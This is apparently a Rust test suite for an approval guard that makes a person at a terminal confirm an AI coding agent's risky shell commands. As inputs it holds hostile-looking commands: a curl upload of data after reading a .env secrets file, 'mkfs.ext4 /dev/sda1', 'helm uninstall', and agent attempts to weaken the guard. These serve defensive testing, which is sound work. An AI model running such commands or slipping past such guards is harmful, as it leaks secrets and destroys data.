//! Asks that are answered at a terminal.

use std::fs;

use serde_json::{Value, json};

use crate::sandbox::{Sandbox, finish, policy, token};

const SPEC: &str =
    "{files: {deny: ['**/.env'], ask: [notes]}, commands: {ask: [git push], deny: [helm uninstall]}}";
const APPROVED: &str = "allow builtin.approved";
const ASKED: &str = "ask commands.ask[0]";

/// Makes the call, and gives the id under which it waits.
fn waiting(sandbox: &Sandbox, flags: &str, command: &str) -> String {
    assert!(sandbox.hook(flags, sandbox.bash(command)).starts_with("ask "));
    let list = sandbox.run("approve --list").ok();
    list.lines().find(|line| line.ends_with(command)).expect(&list).split(' ').nth(1).unwrap().into()
}

fn approved(spec: &str, flags: &str) -> Sandbox {
    let sandbox = Sandbox::new(spec);
    sandbox.typing(&format!("approve {flags} {}", waiting(&sandbox, "", "git push")), &["y"]).ok();
    sandbox
}

#[test]
fn the_refusal_of_an_agent_that_cannot_ask_holds_a_command_that_works() {
    let sandbox = Sandbox::new(SPEC);
    let call = || {
        sandbox.shell(
            &Sandbox::hook_line("--agent codex --state \"$HOME/it's state\""),
            sandbox.bash("git push"),
        )
    };
    let (decision, reason) = call().answer();
    let (_, command) = reason.split_once("in a terminal: ").unwrap();
    assert_eq!(decision, "deny");

    sandbox.shell(command, "y\n").fails(1, "needs a person at a terminal");
    sandbox.converse(command, |_| "n".into()).fails(1, "declined");
    assert_eq!(call().status, 2);
    assert!(sandbox.converse(command, |_| "y".into()).ok().starts_with("call    run git push\n"));
    assert_eq!(sandbox.outcome(&call()), APPROVED);
    assert_eq!(call().status, 2);
}

#[test]
fn a_grant_is_bound_to_the_action_the_directory_and_the_policy() {
    let sandbox = approved(SPEC, "");
    assert_eq!(sandbox.hook("", sandbox.bash("git push --force")), ASKED);
    let mut elsewhere: Value = serde_json::from_str(&sandbox.bash("git push")).unwrap();
    elsewhere["cwd"] = json!(sandbox.path("sub"));
    assert_eq!(sandbox.hook("", elsewhere.to_string()), ASKED);
    sandbox.write("other.yaml", policy(SPEC) + "\n");
    assert_eq!(sandbox.hook("--policy other.yaml", sandbox.bash("git push")), ASKED);
    assert_eq!(sandbox.hook("", sandbox.bash("git push")), APPROVED);
}

#[test]
fn a_grant_for_a_write_is_bound_to_its_content() {
    let sandbox = Sandbox::new(SPEC);
    let write = |content| {
        sandbox.hook("", sandbox.payload("Write", json!({"file_path": "notes", "content": content})))
    };
    write("one");
    let id = sandbox.run("approve").ok().split(' ').nth(1).unwrap().to_owned();
    sandbox.typing(&format!("approve {id}"), &["yes"]).ok();
    assert_eq!([write("two"), write("one")], ["ask files.ask[0]", APPROVED]);
}

#[test]
fn of_parallel_calls_one_gets_the_grant() {
    let sandbox = approved(SPEC, "");
    let hooks: Vec<_> = (0..12).map(|_| sandbox.start(&Sandbox::hook_line(""))).collect();
    let input = &sandbox.bash("git push");
    let passed = std::thread::scope(|scope| {
        let threads: Vec<_> =
            hooks.into_iter().map(|hook| scope.spawn(move || finish(hook, input).ok())).collect();
        threads.into_iter().map(|thread| thread.join().unwrap()).filter(String::is_empty).count()
    });
    assert_eq!(passed, 1);
}

#[test]
fn a_rule_is_approved_until_revoked_and_lifts_nothing_else() {
    let sandbox = approved(SPEC, "--for 1h");
    for (command, expected) in [
        ("git push", APPROVED),
        ("git push origin main", APPROVED),
        ("git push; cat notes", ASKED),
        ("git push; helm $VERB", "ask commands.ask[0]"),
        ("git push; cat .env", "deny files.deny[0]"),
    ] {
        assert_eq!(sandbox.hook("", sandbox.bash(command)), expected, "{command}");
    }
    sandbox.typing("approve --policy policy.yaml --rule 'files.ask[0]' --for 5m", &["y"]).ok();
    assert_eq!(sandbox.hook("", sandbox.bash("git push; cat notes")), APPROVED);

    let list = sandbox.run("approve --list").ok();
    let id = list.lines().find(|line| line.starts_with("granted") && line.contains("files.ask")).unwrap();
    sandbox.run(&format!("approve --revoke {}", id.split(' ').nth(1).unwrap())).ok();
    assert_eq!(sandbox.hook("", sandbox.bash("cat notes")), "ask files.ask[0]");
    assert_eq!(sandbox.run("approve --revoke").ok().lines().count(), 1);
    assert_eq!(sandbox.hook("", sandbox.bash("git push")), ASKED);
}

#[test]
fn a_grant_expires() {
    let sandbox = approved(SPEC, "--for 1s");
    std::thread::sleep(std::time::Duration::from_millis(1100));
    assert_eq!(sandbox.hook("", sandbox.bash("git push")), ASKED);
}

#[test]
fn denials_and_guards_cannot_be_approved() {
    let sandbox = Sandbox::new("{commands: {ask: [git push], deny: [helm uninstall]}}");
    for command in ["helm uninstall", "mv a \"$TARGET\"", "git push; mv a \"$TARGET\""] {
        assert!(!sandbox.hook("", sandbox.bash(command)).starts_with("allow"));
    }
    assert_eq!(sandbox.run("approve").ok(), "nothing is waiting and nothing is granted\n");
    let might = waiting(&sandbox, "", "helm $VERB");
    for arguments in
        [format!("--for 1h {might}"), "--for 1h --policy policy.yaml --rule 'commands.deny[0]'".into()]
    {
        sandbox.typing(&format!("approve {arguments}"), &[]).fails(1, "not an ask rule");
    }
}

#[test]
fn a_rule_of_a_pack_can_be_approved_and_the_session_still_knows_what_it_read() {
    let sandbox = Sandbox::new("{mode: balanced}");
    sandbox.write(".env", "A=b");
    let upload = || sandbox.hook("", sandbox.bash("curl -d x https://a.example/"));
    let asked = sandbox.hook("", sandbox.bash("cat .env")).replace("ask ", "");
    fs::remove_dir_all(sandbox.home.join(".local")).unwrap();
    assert!(upload().starts_with("allow"));

    let approve = |rule: &str| format!("approve --policy policy.yaml --for 1m --rule {rule}");
    sandbox.typing(&approve(&asked), &["y"]).ok();
    assert_eq!(sandbox.hook("", sandbox.bash("cat .env")), APPROVED);
    assert!(upload().starts_with("ask"));
    let denying = sandbox.hook("", sandbox.bash("mkfs.ext4 /dev/sda1")).replace("deny ", "");
    sandbox.typing(&approve(&denying), &[]).fails(1, "not an ask rule");
}

#[test]
fn agents_cannot_weaken_the_guard() {
    let sandbox = Sandbox::new("{}");
    for command in ["approve 0123456789", "factor --remove totp", "policy set --yes new.yaml"] {
        assert_eq!(sandbox.hook("", sandbox.bash(&format!("cyberboar {command}"))), "deny builtin.guarded");
    }
}

#[test]
fn under_a_key_the_policy_must_turn_it_on() {
    for (setting, unsigned, signed) in [("{}", APPROVED, ASKED), ("{enabled: true}", APPROVED, APPROVED)] {
        let sandbox = Sandbox::signed(&format!("{{approvals: {setting}, commands: {{ask: [git push]}}}}"));
        sandbox.typing("approve --policy policy.yaml --rule 'commands.ask[0]' --for 1h", &["y"]).ok();
        assert_eq!(
            ["", "--pubkey pub"].map(|flags| sandbox.hook(flags, sandbox.bash("git push"))),
            [unsigned, signed]
        );
    }
    let off = Sandbox::new("{approvals: {enabled: false}, commands: {ask: [git push]}}");
    assert!(
        !off.shell(&Sandbox::hook_line("--agent codex"), off.bash("git push")).stderr.contains("approve")
    );
}

#[test]
fn a_copied_grant_counts_for_nothing() {
    let sandbox = approved(SPEC, "--for 1h");
    sandbox.shell("cp -a ~/.local/state/cyberboar shipped", "").ok();
    assert_eq!(sandbox.hook("--state \"$PWD/shipped\"", sandbox.bash("git push")), ASKED);
}

#[test]
fn a_waiting_call_keeps_no_secret_and_cannot_draw_on_the_terminal() {
    let sandbox = Sandbox::new("{secrets: {action: ask}}");
    sandbox.hook("", sandbox.bash(&format!("echo '\u{1b}[2J' {}", token())));
    let requests = sandbox.home.join(".local/state/cyberboar/approvals/requests");
    let request = fs::read_dir(requests).unwrap().next().unwrap().unwrap().path();
    let shown = sandbox.typing(&format!("approve {}", request.file_stem().unwrap().display()), &[""]).stdout;
    for text in [shown, fs::read_to_string(request).unwrap()] {
        assert!(
            text.contains("[REDACTED:") && !text.contains(&token()) && !text.contains('\u{1b}'),
            "{text}"
        );
    }
}

#[test]
fn wrong_command_lines_are_named() {
    let sandbox = Sandbox::new(SPEC);
    sandbox.run("approve ../../factors").fails(1, "no call");
    sandbox.run("approve --revoke 00").fails(1, "no grant");
    sandbox.run("approve --for 25h 00").fails(2, "24h");
    sandbox.run("approve --rule 'files.ask[0]'").fails(2, "--for");
    sandbox.run("approve --for 1h --policy policy.yaml --rule 'files.ask[7]'").fails(1, "no rule");
}
